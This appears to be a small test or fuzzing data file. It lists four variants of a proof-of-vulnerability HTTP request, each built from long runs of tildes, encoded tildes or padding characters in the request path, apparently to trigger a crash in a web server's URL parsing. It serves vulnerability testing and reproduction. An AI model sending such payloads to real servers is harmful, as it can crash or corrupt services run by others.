id_1:
  pov: "GET /«~*240» HTTP/1.1\r\nHost: a\r\n\r\n"
  spread: "GET «/~a*300» HTTP/1.0\r\n\r\n"
  encoded: "POST /«%7e*260» HTTP/1.1\r\nHost: a\r\nContent-Length: 0\r\n\r\n"
  long_name: "GET /«a*3000»«~*200» HTTP/1.1\r\nHost: a\r\n\r\n"
